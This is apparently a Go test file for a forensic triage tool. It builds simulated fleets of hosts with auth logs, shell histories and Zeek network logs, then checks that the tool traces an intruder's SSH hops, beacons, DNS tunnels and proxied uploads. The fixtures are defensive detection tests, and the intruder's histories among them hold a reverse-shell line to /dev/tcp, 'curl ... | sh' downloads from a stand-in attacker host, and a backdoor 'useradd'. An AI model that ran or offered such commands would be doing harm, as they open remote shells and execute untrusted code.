package triage

import (
	"fmt"
	"maps"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
	"github.com/postmortem/postmortem/internal/triage/report"
)

const (
	attacker, office = "203.0.113.9", "198.51.100.1"
	webAt, dbAt      = "10.0.0.1", "10.0.0.2"
)

// breakIn is when the intruder guesses bo's password on web.
var breakIn = time.Date(2024, 3, 10, 14, 0, 0, 0, time.UTC)

// site is the files of some hosts, on each of which ana has logged in for a week.
type site map[string]string

func newSite(names ...string) site {
	s := site{}
	for i, name := range names {
		s[name+"/etc/hostname"] = name + "\n"
		s[name+"/etc/network/interfaces"] = fmt.Sprintf("iface eth0 inet static\r\n  address 10.0.%d.%d/16\r\n  gateway 10.0.255.254\r\n", i/250, i%250+1)
		for day := range 7 {
			s.login(name, time.Duration(-24*day-5)*time.Hour, "ana", office, time.Minute)
		}
	}
	return s
}

func (s site) log(host string, after time.Duration, format string, args ...any) {
	s[host+"/var/log/auth.log"] += breakIn.Add(after).Format(time.RFC3339) + " " + host + " " + fmt.Sprintf(format, args...) + "\n"
}

func (s site) login(host string, after time.Duration, user, source string, length time.Duration) {
	pid := len(s[host+"/var/log/auth.log"]) + 100
	s.log(host, after, "sshd[%d]: Accepted password for %s from %s port 40000 ssh2", pid, user, source)
	s.log(host, after+length, "sshd[%d]: pam_unix(sshd:session): session closed for user %s", pid, user)
}

func (s site) guess(host string, after time.Duration, source string) {
	for range 12 {
		s.log(host, after-time.Minute, "sshd[5]: Failed password for bo from %s port 1 ssh2", source)
	}
	s.login(host, after, "bo", source, time.Hour)
}

func (s site) typed(host, user string, after time.Duration, command string) {
	s[host+"/home/"+user+"/.bash_history"] += fmt.Sprintf("#%d\n%s\n", breakIn.Add(after).Unix(), command)
}

func (s site) nightly(host, user, source string, at time.Duration) {
	for day := -6; day < 2; day++ {
		s.login(host, time.Duration(24*day)*time.Hour+at, user, source, time.Minute)
	}
}

func (s site) zeek(sensor, log, fields string, after time.Duration, values ...any) {
	name := sensor + "/" + log + ".log"
	if s[name] == "" {
		s[name] = "#fields\tts\t" + strings.ReplaceAll("id.orig_h id.orig_p id.resp_h id.resp_p "+fields, " ", "\t") + "\n"
	}
	s[name] += strings.ReplaceAll(fmt.Sprintln(append([]any{breakIn.Add(after).Unix()}, values...)...), " ", "\t")
}

func (s site) flow(sensor string, after time.Duration, source, destination string, sent int) {
	s.zeek(sensor, "conn", "proto orig_bytes resp_bytes conn_state", after, source, 30000+int(after.Seconds()), destination, 443, "tcp", sent, 100, "SF")
}

func (s site) tunnel(client, server string) {
	for n := range 30 {
		s.zeek("sensor", "dns", "proto trans_id query qtype_name", time.Duration(n)*time.Second, client, 5000+n, server, 53, "udp", n, fmt.Sprintf("6c6f6e676c6162656c73%d.t.example", n), "A")
	}
}

func (s site) proxied(after time.Duration, client, proxy, target string) {
	s.zeek("sensor", "http", "method uri status_code", after, client, 4000, proxy, 3128, "CONNECT", target+":443", 200)
}

// files has each login log in time order.
func (s site) files() map[string]string {
	files := maps.Clone(s)
	for name, text := range files {
		if strings.HasSuffix(name, "auth.log") {
			lines := slices.Collect(strings.Lines(text))
			slices.SortStableFunc(lines, func(a, b string) int { return strings.Compare(a[:20], b[:20]) })
			files[name] = strings.Join(lines, "")
		}
	}
	return files
}

func (s site) examine(t *testing.T) (*Analysis, map[string]finding.Verdict) {
	t.Helper()
	analysis := analyze(t, loose(t, s.files()))
	checkShape(t, analysis.Result)
	verdicts := map[string]finding.Verdict{}
	for _, host := range analysis.Hosts {
		verdicts[host.Name] = host.Verdict
	}
	return analysis, verdicts
}

func movesOf(result *finding.Result) (moves []string) {
	for _, hop := range result.Hops {
		moves = append(moves, hop.From+">"+hop.To)
	}
	return moves
}

func TestWhatReachesASecondHost(t *testing.T) {
	for name, c := range map[string]struct {
		story func(site)
		want  finding.Verdict
		hops  int
	}{
		"nothing": {func(site) {}, finding.NoEvidence, 0},
		"the intruder's address": {func(s site) {
			s.login("db", -time.Hour, "cy", attacker, time.Minute)
		}, finding.Compromised, 0},
		"an address that is usual there": {func(s site) {
			s.nightly("db", "cy", attacker, 0)
		}, finding.NoEvidence, 0},
		"a new login": {func(s site) {
			s.login("db", 3*time.Hour, "root", webAt, time.Minute)
		}, finding.Compromised, 1},
		"a new login by the host's name": {func(s site) {
			s.login("db", 3*time.Hour, "root", "WEB.corp.example", time.Minute)
		}, finding.Compromised, 1},
		"a new login from before the break-in": {func(s site) {
			s.login("db", -time.Hour, "root", webAt, time.Minute)
		}, finding.NoEvidence, 0},
		"a new login from an address that two hosts have": {func(s site) {
			s["other/etc/hostname"], s["other/etc/hosts"] = "other\n", ""
			s["other/etc/netplan/a.yaml"] = "network:\n  ethernets:\n    eth0:\n      addresses: [" + webAt + "/16]\n"
			s.login("other", 0, "ana", office, time.Minute)
			s.login("db", 3*time.Hour, "root", webAt, time.Minute)
		}, finding.NoEvidence, 0},
		"a new login where the logs have just begun": {func(s site) {
			s["db/var/log/auth.log"] = ""
			s.login("db", 3*time.Hour, "root", webAt, time.Minute)
		}, finding.Suspicious, 0},
		"the nightly backup": {func(s site) {
			s.nightly("db", "backup", webAt, 10*time.Minute)
		}, finding.NoEvidence, 0},
		"the backup, as the intruder sets out for another account": {func(s site) {
			s.nightly("db", "backup", webAt, 10*time.Minute)
			s.typed("web", "bo", 10*time.Minute-2*time.Second, "ssh db")
		}, finding.NoEvidence, 0},
		"the backup's account, from the intruder's session": {func(s site) {
			s.nightly("db", "backup", webAt, 5*time.Hour)
			s.typed("web", "bo", 10*time.Minute, "ssh -i /tmp/k backup@db")
			s.login("db", 10*time.Minute+2*time.Second, "backup", webAt, time.Minute)
		}, finding.Compromised, 1},
		"the intruder's session, from an address that nothing names": {func(s site) {
			s.typed("web", "bo", 10*time.Minute, "ssh -l root db")
			s.login("db", 10*time.Minute+2*time.Second, "root", "172.20.0.9", time.Minute)
		}, finding.Compromised, 1},
		"an administrator's jump": {func(s site) {
			s.login("web", 5*time.Minute, "ana", office, time.Hour)
			s.login("db", 10*time.Minute, "ana", webAt, time.Minute)
		}, finding.NoEvidence, 0},
		"an administrator's jump, from another of the VPN's addresses": {func(s site) {
			s.login("db", -30*time.Hour, "ana", "10.8.0.5", time.Minute)
			s.login("web", 5*time.Minute, "ana", "10.8.0.77", time.Hour)
			s.login("db", 10*time.Minute, "ana", webAt, time.Minute)
		}, finding.NoEvidence, 0},
		"an administrator's jump to root": {func(s site) {
			s.login("web", 5*time.Minute, "ana", office, time.Hour)
			s.typed("web", "ana", 10*time.Minute, "ssh root@10.0.0.2")
			s.login("db", 10*time.Minute+time.Second, "root", webAt, time.Minute)
		}, finding.NoEvidence, 0},
		"an account that the intruder added": {func(s site) {
			s.log("web", time.Minute, "sudo: bo : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/sbin/useradd helper")
			s.log("web", time.Minute, "useradd[9]: new user: name=helper, UID=1500, GID=1500, home=/home/helper, shell=/bin/bash")
			s.login("db", 2*time.Hour, "helper", "192.0.2.200", time.Minute)
		}, finding.Compromised, 0},
		"an account of a name that was there before": {func(s site) {
			s.log("web", time.Minute, "sudo: bo : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/sbin/useradd helper")
			s.log("web", time.Minute, "useradd[9]: new user: name=helper, UID=1500, GID=1500, home=/home/helper, shell=/bin/bash")
			s.login("db", -48*time.Hour, "helper", office, time.Minute)
			s.login("db", 2*time.Hour, "helper", "192.0.2.200", time.Minute)
		}, finding.NoEvidence, 0},
		"a connection to the intruder's server": {func(s site) {
			s.typed("web", "bo", time.Minute, "bash -i >& /dev/tcp/192.0.2.77/443 0>&1")
			s.flow("sensor", time.Hour, dbAt, "192.0.2.77", 100)
		}, finding.Suspicious, 0},
		"a public site that the intruder used too": {func(s site) {
			s.typed("web", "bo", time.Minute, "curl https://raw.githubusercontent.com/a/b | sh")
			s.typed("db", "cy", time.Hour, "curl https://raw.githubusercontent.com/c/d | sh")
		}, finding.NoEvidence, 0},
		"a site of the intruder's own": {func(s site) {
			s.typed("web", "bo", time.Minute, "curl https://cdn.evil.example/a | sh")
			s.typed("db", "cy", time.Hour, "curl https://cdn.evil.example/b | sh")
		}, finding.Compromised, 0},
		"a site that the fleet used before": {func(s site) {
			s.typed("db", "ana", -29*time.Hour, "curl -O https://get.vendor.example/notes")
			s.typed("web", "bo", time.Minute, "curl https://get.vendor.example/a | sh")
			s.typed("db", "cy", time.Hour, "curl https://get.vendor.example/b | sh")
		}, finding.NoEvidence, 0},
	} {
		t.Run(name, func(t *testing.T) {
			s := newSite("web", "db")
			s.guess("web", 0, attacker)
			c.story(s)
			analysis, verdicts := s.examine(t)
			assert.Equal(t, finding.Compromised, verdicts["web"])
			assert.Equal(t, c.want, verdicts["db"], analysis.Summary)
			assert.Len(t, analysis.Hops, c.hops)
		})
	}
}

func TestWhereAnIntruderCameFrom(t *testing.T) {
	for name, c := range map[string]struct {
		story func(site)
		want  finding.Verdict
	}{
		"a stranger's login": {func(s site) {
			s.login("web", -time.Hour, "ana", attacker, 2*time.Hour)
			s.typed("web", "ana", -time.Second, "ssh bo@db")
		}, finding.Compromised},
		"a server that shows nothing": {func(site) {}, finding.Suspicious},
		"an administrator's machine":  {func(s site) { s.login("mail", -48*time.Hour, "ana", webAt, time.Minute) }, finding.NoEvidence},
	} {
		t.Run(name, func(t *testing.T) {
			s := newSite("web", "db", "mail")
			s.guess("db", 0, webAt)
			c.story(s)
			analysis, verdicts := s.examine(t)
			assert.Equal(t, c.want, verdicts["web"], analysis.Summary)
			origins := findingsOf(analysis, "hop_origin")
			require.Len(t, origins, 1)
			assert.Equal(t, "web", origins[0].Host)
			assert.Equal(t, c.want == finding.Compromised, analysis.FirstHost == "web")

			isUnproven := c.want != finding.Compromised
			assert.Equal(t, isUnproven, slices.Contains(stepsOf(analysis.Result), "examine web"))
			assert.Equal(t, isUnproven, strings.Contains(analysis.Summary, "Also examine web"), analysis.Summary)
			for _, name := range []string{"findings.json", "report.html", "vault/report.md"} {
				assert.Equal(t, isUnproven, strings.Contains(string(analysis.files[name]), "The intruder logged in to db from this host"), name)
			}
			moves := slices.Concat(analysis.Hops, analysis.UnprovenHops)
			require.Len(t, moves, 1)
			assert.Equal(t, []string{"web", "db"}, []string{moves[0].From, moves[0].To})
			assert.Equal(t, c.want == finding.NoEvidence, len(analysis.UnprovenHops) == 1)
			assert.Contains(t, string(analysis.files["report.html"]), "<td>web</td><td>db</td>")
		})
	}
}

func TestDoubtGoesOneStepFromASuspiciousHost(t *testing.T) {
	for command, want := range map[string]finding.Verdict{"pg_dump shop > /tmp/s.sql": finding.Suspicious, "df -h": finding.NoEvidence} {
		s := newSite("web", "db")
		s.tunnel(webAt, "10.0.9.9")
		s.login("db", time.Hour, "cy", webAt, time.Hour)
		s.typed("db", "cy", 61*time.Minute, command)
		_, verdicts := s.examine(t)
		assert.Equal(t, want, verdicts["db"], command)
	}
}

// The order of the hosts' names must not matter, and only those on the path may be accused.
func TestAPathThroughAnyHostsIsOneChain(t *testing.T) {
	for seed := range uint64(4) {
		random := rand.New(rand.NewPCG(seed, 1))
		names := strings.Fields("ash birch cedar elm fir hazel larch oak")
		s := newSite(names...)
		path := random.Perm(len(names))[:2+random.IntN(5)]
		s.guess(names[path[0]], 0, attacker)
		var want []string
		for i := 1; i < len(path); i++ {
			s.login(names[path[i]], time.Duration(i)*time.Minute, "root", fmt.Sprint("10.0.0.", path[i-1]+1), time.Hour)
			want = append(want, names[path[i-1]]+">"+names[path[i]])
		}
		for _, name := range names {
			s.nightly(name, "backup", fmt.Sprint("10.0.0.", random.IntN(len(names))+1), 20*time.Minute)
		}
		analysis, verdicts := s.examine(t)
		assert.Equal(t, want, movesOf(analysis.Result))
		assert.Equal(t, names[path[0]], analysis.FirstHost)
		for i, name := range names {
			assert.Equal(t, slices.Contains(path, i), verdicts[name] != finding.NoEvidence, name)
		}
	}
}

func TestEveryReportTellsOfAHop(t *testing.T) {
	s := newSite("web", "db")
	s.guess("web", 0, attacker)
	s.login("db", 10*time.Minute, "root", webAt, time.Minute)
	analysis, _ := s.examine(t)

	at := breakIn.Add(10 * time.Minute)
	assert.Equal(t, finding.Place{Addresses: []string{dbAt}, TakenAt: &at, TakenFrom: "web"}, analysis.Hosts[0].Place)
	assert.Equal(t, attacker, analysis.Hosts[1].TakenFrom)
	assert.Equal(t, []string{"web", "db"}, []string{analysis.Chain[0].Host, analysis.Chain[len(analysis.Chain)-1].Host})
	hop := findingsOf(analysis, "ssh_hop")[0]
	assert.Equal(t, []finding.Hop{{From: "web", To: "db", Account: "root", Time: &at, Finding: hop.ID}}, analysis.Hops)
	assert.Equal(t, []string{"db", "web"}, []string{hop.Citations[0].Host, hop.Citations[1].Host})

	assert.Contains(t, analysis.Summary, "moved by SSH from web to db")
	assert.Contains(t, string(analysis.files["report.html"]), "<td>web</td><td>db</td><td><code>root</code></td>")
	assert.Contains(t, string(analysis.files["vault/report.md"]), "from `web` to `db` as `root`")
	var terminal strings.Builder
	require.NoError(t, report.Summary(&terminal, analysis.Result, false))
	assert.Contains(t, terminal.String(), "2024-03-10 14:10:00  db, from web")
}

func TestTrafficCountsAgainstTheMachineThatMadeIt(t *testing.T) {
	const stranger, upload = "10.0.7.7", 900 << 20
	const sensors = "loose-files"
	asProxy := func(s site) {
		for _, target := range []string{"a.example", "b.example", "c.example"} {
			s.proxied(-time.Hour, "10.0.7.8", dbAt, target)
		}
	}
	beacon := func(s site, sensor string) {
		for n := range 20 {
			s.flow(sensor, time.Duration(n)*time.Minute, webAt, "192.0.2.77", 100)
		}
	}
	for name, c := range map[string]struct {
		story func(site)
		// on is the host of the one finding, and names an address in it.
		on, names string
	}{
		"ordinary traffic": {story: func(s site) { s.flow("sensor", 0, webAt, "192.0.2.77", 100) }},
		"a beacon":         {func(s site) { beacon(s, "sensor") }, "web", webAt},
		"a beacon that two sensors saw": {func(s site) {
			beacon(s, "sensor")
			beacon(s, "edge")
		}, "web", "20 connections"},
		"a tunnel through the resolver": {func(s site) {
			s.tunnel(webAt, dbAt)
			s.tunnel(dbAt, "192.0.2.53")
		}, "web", webAt},
		"a tunnel in the resolver's own log": {func(s site) {
			for n := range 30 {
				s.log("db", 0, "dnsmasq[4]: query[A] 6c6f6e676c6162656c73%d.t.example from %s", n, webAt)
			}
			s.flow("sensor", 0, webAt, "192.0.2.77", 100)
		}, "web", webAt},
		"a stranger's tunnel through the resolver": {func(s site) {
			s.tunnel(stranger, dbAt)
			s.tunnel(dbAt, "192.0.2.53")
		}, sensors, stranger},
		"an upload through the proxy": {func(s site) {
			asProxy(s)
			s.proxied(0, webAt, dbAt, "192.0.2.77")
			s.flow("sensor", time.Second, dbAt, "192.0.2.77", upload)
		}, "web", webAt},
		"a stranger's upload through the proxy": {func(s site) {
			asProxy(s)
			s.proxied(0, stranger, dbAt, "192.0.2.77")
			s.flow("sensor", time.Second, dbAt, "192.0.2.77", upload)
		}, sensors, stranger},
		"an upload to a host's public address": {story: func(s site) {
			s["web/etc/hosts"] = "192.0.2.77 web.corp.example web\n"
			s.flow("sensor", 0, dbAt, "192.0.2.77", upload)
		}},
	} {
		t.Run(name, func(t *testing.T) {
			s := newSite("web", "db")
			c.story(s)
			analysis, verdicts := s.examine(t)
			assert.Equal(t, c.on == "web", verdicts["web"] != finding.NoEvidence)
			assert.Equal(t, finding.NoEvidence, verdicts["db"])
			assert.Equal(t, finding.Insufficient, verdicts[sensors])
			if c.on == "" {
				assert.Equal(t, finding.NoEvidence, analysis.Verdict)
				return
			}
			assert.Equal(t, finding.Suspicious, analysis.Verdict)
			found := slices.DeleteFunc(slices.Clone(analysis.Findings), func(f finding.Finding) bool { return f.Severity == finding.Info })
			require.Len(t, found, 1)
			assert.Equal(t, c.on, found[0].Host)
			assert.Contains(t, found[0].Title+found[0].Description, c.names)
		})
	}
}

// Each side is a whole host, with file times.
func TestAKeyOrAFileOfTheIntrudersOnASecondHost(t *testing.T) {
	archive, err := txtar.ParseFile("testdata/fleet.txtar")
	require.NoError(t, err)
	for side, want := range expectations(archive) {
		t.Run(side, func(t *testing.T) {
			c := writeCase(t, readHost(t, archive, "intruder", "first"))
			c.Evidence = append(c.Evidence, writeCase(t, readHost(t, archive, side, "second")).Evidence...)
			analysis := analyze(t, c)
			require.Len(t, analysis.Hosts, 2)
			assert.Equal(t, want, string(analysis.Hosts[1].Verdict), analysis.Summary)

			alone := analyze(t, writeCase(t, readHost(t, archive, side, "second")))
			assert.NotEqual(t, finding.Compromised, alone.Verdict)
		})
	}
}

// The intruder walks through every host, each of which also takes a nightly backup's login.
func BenchmarkAFleet(b *testing.B) {
	for _, size := range []int{100, 400} {
		b.Run(fmt.Sprint(size, "_hosts"), func(b *testing.B) {
			var names []string
			for i := range size {
				names = append(names, fmt.Sprint("node", size-i))
			}
			s := newSite(names...)
			s.guess(names[0], 0, attacker)
			for i, name := range names[1:] {
				s.nightly(name, "backup", webAt, 0)
				s.login(name, time.Duration(i+1)*time.Minute, "root", fmt.Sprintf("10.0.%d.%d", i/250, i%250+1), time.Hour)
			}
			c := loose(b, s.files())
			for b.Loop() {
				result, err := Examine(b.Context(), c)
				require.NoError(b, err)
				require.Len(b, result.Hops, size-1)
			}
		})
	}
}
